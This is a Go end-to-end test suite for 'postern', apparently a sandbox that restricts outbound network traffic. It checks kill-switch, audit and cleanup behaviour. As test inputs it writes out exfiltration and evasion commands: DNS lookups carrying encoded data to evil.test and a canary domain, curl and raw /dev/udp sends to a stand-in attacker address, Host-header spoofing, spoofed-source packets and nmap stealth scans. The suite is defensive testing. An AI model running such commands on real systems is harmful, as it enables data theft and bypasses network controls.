package e2e

import (
	"errors"
	"fmt"
	"io"
	"net"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"testing"

	"github.com/miekg/dns"
	"golang.org/x/sys/unix"
)

const armed = `
	allow "lab" { cidrs = ["10.10.11.0/24", "10.10.0.10"] }
	allow "web" { domains = ["a.test"] }
	deny "quiet" { domains = ["quiet.test"] }
	deny "printer" { cidrs = ["10.10.11.9"] }
	kill "dc" { cidrs = ["10.10.0.10", "2001:db8:1::10"] }
	kill "canary" { domains = ["*.canary.test"] }
	kill_switch {
	  on_outbound_dns      = true
	  on_unexpected_egress = true
	}`

func TestKillSwitch(t *testing.T) {
	const dnsSwitch, egressSwitch = "kill_switch.on_outbound_dns", "kill_switch.on_unexpected_egress"
	rules := map[string]string{
		"getent hosts mfrggzdf.evil.test":        dnsSwitch,
		"dig +tcp @203.0.113.66 evil.test TXT":   dnsSwitch,
		`dig 'c2VjcmV0Cg==.canary.test'`:         "canary",
		"curl 10.10.0.10":                        "dc",
		"curl '[2001:db8:1::10]'":                "dc",
		"curl dc.a.test":                         "dc",
		"curl 203.0.113.66":                      egressSwitch,
		"curl -x $POSTERN_PROXY evil.test":       egressSwitch,
		"curl -H 'Host: evil.test' a.test":       egressSwitch,
		"ping -c1 203.0.113.66":                  egressSwitch,
		"echo x > /dev/udp/203.0.113.66/9; exit": egressSwitch,
		// A lookup whose sender does not wait for the answer.
		`printf '\0\1\1\0\0\1\0\0\0\0\0\0\4evil\0\0\1\0\1' > /dev/udp/203.0.113.66/53; exit`: dnsSwitch,
	}
	for script, rule := range rules {
		t.Run(script, func(t *testing.T) {
			l := newLab(t)
			l.Resolver.Set("a.test. A 203.0.113.1", "dc.a.test. A 10.10.0.10")
			l.web("10.10.11.5:80")
			p := l.run("curl -s 10.10.11.5; "+script+"; echo survived", l.policy(armed), "--allow=dc.a.test").exits(122, "hello", "killed by "+rule)
			equal(t, "the command went on", strings.Contains(p.stdout.String(), "survived"), false)
			equal(t, "kill records", l.count("verdict=kill rule="+rule), 1)
			l.audited("kind=session reason=killed exit=122")
			l.reached("10.10.11.5", "10.10.0.10 2001:db8:1::10 203.0.113.66 203.0.113.1")
			for _, name := range l.Resolver.Names() {
				equal(t, name+" may be asked for", strings.HasSuffix(name, "a.test"), true)
			}
		})
	}
	t.Run("all of it arrives when it is allowed", func(t *testing.T) {
		l := newLab(t)
		l.asRoot = true // for the ping
		l.Resolver.Set("a.test. A 203.0.113.1", "evil.test. A 203.0.113.1", "dc.a.test. A 10.10.0.10")
		seen := l.web("203.0.113.1:80")
		for script := range rules {
			l.run(script, "--allow=*", "--allow=10.10.0.10", "--allow=2001:db8:1::10", "--allow=203.0.113.0/24")
		}
		l.reached("10.10.0.10:80 [2001:db8:1::10]:80 203.0.113.66:80 203.0.113.66:9", "")
		equal(t, "the ping arrived", l.arrivals("203.0.113.66") > l.arrivals("203.0.113.66:80")+l.arrivals("203.0.113.66:9"), true)
		equal(t, "requests", seen.String(), "evil.test/\nevil.test/\n")
		contains(t, strings.Join(l.Resolver.Names(), " "), " evil.test", "mfrggzdf.evil.test")
	})
}

func TestQuietRefusalsKillNothing(t *testing.T) {
	l := newLab(t)
	l.Resolver.Set("a.test. A 203.0.113.1")
	l.run(`dig quiet.test; curl -s 10.10.11.9; dig -x 203.0.113.66; echo > /dev/udp/a.test/443
		echo > /dev/udp/224.0.0.251/5353; echo > /dev/udp/ff0e::1/1900; sleep 1.5; echo survived`, l.policy(armed)).exits(0, "survived")
	l.audited("reason=quic name=a.test", "reason=link_local address=224.0.0.251", "rule=printer", "rule=quiet")
	equal(t, "refusals", l.count("verdict=deny"), 5)
	l.reached("", "10.10.11.9 203.0.113.1 224.0.0.251")

	l.run("curl -s 10.10.11.200; echo survived", l.policy(armed), "--scope=10.10.11.0/25").exits(122, "out_of_scope")
	l.run("curl -s 10.10.11.200; echo survived", l.policy(strings.Replace(armed, "on_outbound_dns ", "dry_run", 1)), "--scope=10.10.11.0/25").
		exits(0, "survived", "would have killed")
	l.audited("verdict=kill dry_run=true")
	l.reached("", "10.10.11.200")

	l.run("curl -s 10.10.11.9 10.10.11.200; echo > /dev/udp/a.test/443", "--allow=10.10.11.0/24", "--allow=udp://a.test:443").exits(0)
	l.reached("10.10.11.9 10.10.11.200 203.0.113.1:443", "")
}

// processesWith counts the processes of the whole lab that have the word on their command line.
func processesWith(word string) (n int) {
	paths, _ := filepath.Glob("/proc/[0-9]*/cmdline")
	for _, path := range paths {
		if line, _ := os.ReadFile(path); strings.HasPrefix(string(line), word) {
			n++
		}
	}
	return n
}

// stubborn starts a process that has left its session and ignores polite signals.
func stubborn(name string) string {
	return fmt.Sprintf(`setsid bash -c 'trap "" HUP TERM INT; exec -a %s sleep 80' & until read -d '' name < /proc/$!/cmdline && [[ $name = %[1]s ]]; do sleep 0.01; done;`, name)
}

func TestKillCutsLiveFlowsAndEndsEveryProcess(t *testing.T) {
	l := newLab(t)
	ended := make(chan error, 1)
	check(t, l.ServeTCP("10.10.11.5:9", func(conn *net.TCPConn) {
		fmt.Fprintln(conn, "go on")
		_, _ = io.CopyN(io.Discard, conn, int64(len("data\n")))
		_ = os.WriteFile(l.path("arrived"), nil, 0o644)
		_, err := io.Copy(io.Discard, conn)
		ended <- err
	}))
	l.run(stubborn("outlives-kill")+`exec 3<>/dev/tcp/10.10.11.5/9; read <&3; echo data >&3; until test -e arrived; do sleep 0.01; done; dig evil.test`, l.policy(armed)).exits(122)
	if err := <-ended; !errors.Is(err, unix.ECONNRESET) {
		t.Errorf("the server saw %v, want a reset", err)
	}
	equal(t, "processes left", processesWith("outlives-kill"), 0)
	l.audited("reason=closed port=9 bytes_out=5 bytes_in=6")
}

func TestNoProcessOutlivesTheCommand(t *testing.T) {
	l := newLab(t)
	l.run(stubborn("outlives-exit") + "exit 3").exits(3)
	equal(t, "processes left", processesWith("outlives-exit"), 0)
}

func TestDeadSupervisorLeavesNoWayOut(t *testing.T) {
	l := newLab(t)
	l.Resolver.Set("a.test. A 203.0.113.1")
	l.sink("203.0.113.1:80", "10.10.11.5:9", "10.10.11.6:9")
	const state = `cat /proc/self/mountinfo /proc/net/route; cut -d: -f1 /proc/net/dev; find "$HOME" /tmp/postern*`
	before := l.bare(state).stdout.String()

	in := l.enter(l.policy(armed))
	in.resolves("a.test", dns.TypeA, "NOERROR 203.0.113.1")
	equal(t, "while it lives", in.say("10.10.11.5:9", "x"), "got 1")
	init := children(in.Process.Pid)[0]
	everyone := append(children(init), init)
	// This socket keeps the command's namespace alive, as a process that survived would.
	survivor, err := in.dial(unix.SOCK_DGRAM, "10.10.11.6:9")
	check(t, err)
	check(t, in.Process.Kill())
	in.wait()
	for _, pid := range everyone {
		eventually(t, func() bool {
			stat, err := os.ReadFile(fmt.Sprintf("/proc/%d/stat", pid))
			return err != nil || strings.Contains(string(stat), ") Z ")
		}, func() string { return fmt.Sprint("process ", pid, " is still running") })
	}
	_, _ = survivor.Write([]byte("x"))
	equal(t, "the host's state", l.bare(state).stdout.String(), before)
	l.audited("verdict=allow address=10.10.11.5")

	// The next run has the same addresses, and none of the pins.
	l.run("curl -s --resolve a.test:80:203.0.113.1 a.test", "--allow=a.test").exits(7)
	l.reached("10.10.11.5", "10.10.11.6 203.0.113.1")

	in = l.enter(l.policy(armed))
	l.carries(in, "10.10.11.6:9")
	in.resolves("a.test", dns.TypeA, "NOERROR 203.0.113.1")
	in.say("203.0.113.1:80", get("/", "a.test"))
	l.reached("203.0.113.1:80", "")
}

func TestStoppedSupervisorLetsNothingOut(t *testing.T) {
	l := newLab(t)
	in := l.enter("--allow=10.10.11.5")
	check(t, in.Process.Signal(unix.SIGSTOP))
	var status unix.WaitStatus
	_, err := unix.Wait4(in.Process.Pid, &status, unix.WUNTRACED, nil)
	check(t, err)
	conn, err := in.dial(unix.SOCK_DGRAM, "10.10.0.9:9")
	check(t, err)
	const flood = 30_000 // more than the queue's socket holds
	for sent := 0; sent < flood; {
		if _, err := conn.Write(make([]byte, 100)); err == nil {
			sent++
		}
	}
	check(t, in.Process.Signal(unix.SIGCONT))
	in.leave().exits(0, fmt.Sprint("refused ", flood, " attempts"))
	equal(t, "packets in the log", l.count("verdict=deny"), flood)
	l.audited("address=10.10.0.9 port=9", "reason=overflow")
	if n := len(l.records()); n > 200 {
		t.Errorf("the flood made %d records", n)
	}
	l.reached("", "10.10.0.9")
	l.carries(l.enter("--allow=10.10.0.9"), "10.10.0.9:9")
}

func TestRawPacketsAreRefusedAndAttributed(t *testing.T) {
	l := newLab(t)
	l.asRoot = true
	const spoof = `python3 -c 'from socket import *; s = socket(AF_INET, SOCK_DGRAM); s.setsockopt(SOL_IP, IP_TRANSPARENT, 1)
s.bind(("10.10.11.200", 0)); s.sendto(b"x", ("10.10.11.3", 53))';`
	const nmap = "nmap -n -Pn --max-retries 0 --max-rtt-timeout 200ms "
	const script = nmap + "-sA -p1 10.10.11.1;" + nmap + "-sO -p47 10.10.11.2;" + spoof +
		nmap + "--send-ip -f -sS -p4 10.10.0.4;" + nmap + "-sX -p5 10.10.0.5;" + nmap + "-sS -p6 10.10.11.6"
	l.run(script, "--allow=10.10.11.0/24").exits(0)
	l.audited("address=10.10.11.1 reason=stray_packet", "address=10.10.11.2 protocol=47 verdict=deny", "address=10.10.11.3 reason=spoofed_source",
		"address=10.10.0.4 port=4 reason=no_rule", "address=10.10.0.5 reason=no_rule")
	l.reached("10.10.11.6", "10.10.11.1 10.10.11.2 10.10.11.3 10.10.0.4 10.10.0.5")
	l.bare(script).exits(0) // no policy lets all of these out of a run
	l.reached("10.10.11.1 10.10.11.2 10.10.11.3 10.10.0.4 10.10.0.5", "")
}

func TestNothingIsAllowedThatCannotBeAudited(t *testing.T) {
	l := newLab(t)
	l.run("touch ran", "--audit=/dev/full").exits(125, "no space left")
	l.write("notes.txt", "my notes\n")
	l.run("touch ran", "--audit=notes.txt").exits(125, "name a new file")
	equal(t, "the user's file", l.read("notes.txt"), "my notes\n")
	if _, err := os.Stat(l.path("ran")); err == nil {
		t.Error("the command ran")
	}

	small := l.base + "/small"
	check(t, os.Mkdir(small, 0o755))
	check(t, unix.Mount("tmpfs", small, "tmpfs", 0, "size=4k,mode=777"))
	t.Cleanup(func() { _ = unix.Unmount(small, unix.MNT_DETACH) })
	l.run("for port in $(seq 100 160); do echo > /dev/tcp/10.10.11.5/$port; done", "--allow=10.10.11.5", "--audit="+small+"/log").exits(125, "audit_failed")
	l.reached("10.10.11.5:100", "10.10.11.5:160")
}

func TestBadPolicyNeverRunsTheCommand(t *testing.T) {
	l := newLab(t)
	for flag, message := range map[string]string{
		l.policy("allow \"a\" {\n  cidrs = [\"10.0.0.1/8\"]\n}\n"): "policy.hcl:2:12",
		"--policy=missing.hcl": "no such file", "--policy=": "no such file", "--allow=https://a.test/": "is a URL", "--scope=a.test": "--scope",
		"--read=missing": "no such file", "--write=": "empty path", "--write=/": "cannot be shared", "--host-port=0": "1 to 65535", "--env==x": "no name", "--unheard-of": "unknown flag",
	} {
		p := l.run("echo ran", flag).exits(125, message)
		equal(t, flag+": output", p.stdout.String(), "")
	}
	l.write("postern.hcl", `allow "all" { cidrs = ["0.0.0.0/0"] }`)
	l.run("curl -s 10.10.11.5").exits(7)
	l.reached("", "10.10.11.5")
	l.run("curl -s 10.10.11.5", "--policy=postern.hcl")
	l.reached("10.10.11.5", "")
	l.run("true", l.policy(`allow "builders" {
		  cidrs   = ["10.10.11.5"]
		  sources = ["0.0.0.0/0"]
		}`)).exits(0, "match nothing here: builders")
}

func TestMissingPrerequisitesAreNamedWithTheirFix(t *testing.T) {
	l := newLab(t)
	l.bare("postern doctor").exits(0, "ok       a trial sandbox")
	const blocked = `unshare -Ur sh -c 'echo 0 > /proc/sys/user/max_user_namespaces; exec "$@"' - postern `
	p := l.bare(blocked+"run -- echo ran").exits(125, "sysctl user.max_user_namespaces")
	equal(t, "output", p.stdout.String(), "")
	l.bare(blocked+"doctor").exits(1, "MISSING  user namespaces", "sysctl user.max_user_namespaces")

	l.web("10.10.11.5:80", "[2001:db8:1::5]:80")
	l.withPrograms(map[string]string{"iptables-restore": "/usr/sbin/iptables-nft-restore"})
	l.run("curl -s 10.10.11.5; curl -s '[2001:db8:1::5]'; cat /proc/net/if_inet6 | grep -c eth0", "--allow=10.10.11.5", "--allow=2001:db8:1::5").
		exits(1, "hello 10.10.11.5/\n0\n", "IPv6 is off")
	l.reached("10.10.11.5", "2001:db8:1::5")
	l.withPrograms(nil)
	l.run("echo ran").exits(125, "install the iptables package")
	l.bare("postern doctor").exits(1, "MISSING  iptables")
	l.withPrograms(map[string]string{"iptables-restore": "/usr/sbin/iptables-nft-restore", "ip6tables-restore": "/bin/false"})
	equal(t, "output", l.run("echo ran").exits(125, "ip6tables-restore failed").stdout.String(), "")

	l.before = nil
	l.run("curl -s '[2001:db8:1::5]'", "--allow=2001:db8:1::5").exits(0, "hello")
	l.reached("2001:db8:1::5", "")
}

// withPrograms leaves only the given programs in the sbin folders.
func (l *lab) withPrograms(programs map[string]string) {
	folder, err := os.MkdirTemp(l.base, "sbin")
	check(l.t, err)
	check(l.t, os.Chmod(folder, 0o755))
	for name, source := range programs {
		check(l.t, exec.Command("cp", "-L", source, filepath.Join(folder, name)).Run())
	}
	l.before = func() error {
		return errors.Join(unix.Mount(folder, "/usr/sbin", "", unix.MS_BIND, ""), unix.Mount(folder, "/sbin", "", unix.MS_BIND, ""))
	}
}

func TestLegacyBackEnd(t *testing.T) {
	l := newLab(t)
	l.web("10.10.11.5:80", "[2001:db8:1::5]:80")
	const legacy = "/usr/sbin/xtables-legacy-multi"
	l.withPrograms(map[string]string{"iptables-restore": legacy, "ip6tables-restore": legacy, "iptables": legacy, "ip6tables": legacy})
	l.run("curl -s 10.10.11.5 '[2001:db8:1::5]' 10.10.0.9", "--allow=10.10.11.5", "--allow=2001:db8:1::5").exits(7, "hello 10.10.11.5/\nhello [2001:db8:1::5]/\n")
	l.reached("10.10.11.5", "10.10.0.9")
	l.bare("postern doctor").exits(0)
}

func TestDemo(t *testing.T) {
	l := newLab(t)
	// A user's machine does not name the lab's resolver.
	foreign := l.write("resolv.conf", "nameserver 192.0.2.53\n")
	l.before = func() error { return unix.Mount(foreign, "/etc/resolv.conf", "", unix.MS_BIND, "") }
	l.bare("postern demo").exits(0, "The secret has left", "exit status 122", "was asked for: files.lab.example\n", `"verdict":"kill"`,
		`paste.example was sent: ["hello"]`)
}
